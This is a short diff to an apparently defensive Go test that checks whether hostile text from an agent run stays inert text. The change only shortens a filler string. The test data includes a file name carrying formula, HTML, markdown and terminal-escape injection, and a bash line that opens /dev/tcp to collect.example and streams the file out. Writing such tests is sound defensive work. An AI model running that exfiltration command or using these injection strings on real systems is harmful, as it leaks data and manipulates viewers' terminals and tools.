@@ -81,7 +81,7 @@ func TestAPageThatCannotBeWrittenLosesNoRun(t *testing.T) {
 func TestHostileTextFromARealRoundStaysText(t *testing.T) {
 	t.Parallel()
 	const agent = `text=$(printf '=1+1 <b>MARK [a](b) @me \033[2J\033]0;x\007 \377')
-long() { head -c 10000000 /dev/zero | tr '\0' x; }
+long() { head -c 1100000 /dev/zero | tr '\0' x; }
 printf %s "$text" >"$text"; long >>"$text"
 bash -c 'exec 3<>/dev/tcp/collect.example/9; cat -- "$0" >&3' "$text"
 printf %s "$text"; long`
